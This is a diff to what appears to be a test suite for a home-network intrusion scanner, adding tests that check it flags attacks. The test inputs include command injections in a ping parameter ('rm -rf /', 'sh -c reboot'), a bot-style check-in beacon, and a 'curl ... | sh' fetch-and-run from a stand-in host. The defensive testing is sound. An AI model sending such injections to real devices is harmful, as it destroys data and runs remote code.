@@ -187,6 +187,19 @@ def test_an_injected_command_in_any_encoding_and_the_call_that_follows(scan, sen
     assert "secret" not in repr(taken)
 
 
+@pytest.mark.parametrize("command", ["rm+-rf+/", "rm%20-rf%20/", "sh+-c+reboot"])
+def test_an_injected_command_that_fetches_nothing(scan, command):
+    attack = request(0, f"/ping?ip=;{command}", DEVICE, client=ATTACKER, server=DEVICE)
+    assert scan(attack)[DEVICE].verdict == "attacked"
+
+
+@pytest.mark.parametrize("system", [b"Win7", b"WinXP SP3", b"Win 8.1", b"Win10"])
+def test_a_check_in_with_the_system_s_name_cut_short(scan, system):
+    sent = b">hello|KITCHEN|owner|" + system + b"|US|v2|"
+    verdict = scan(home.dialogue(0, sent, b"<ok", port=5050))[DEVICE]
+    assert "check-in" in {each.rule for each in verdict.evidence}
+
+
 def test_a_command_that_names_its_host_by_domain(scan):
     attack = request(
         0, "/x?a=;curl+http://drop.example.net/m|sh", DEVICE, client=ATTACKER, server=DEVICE
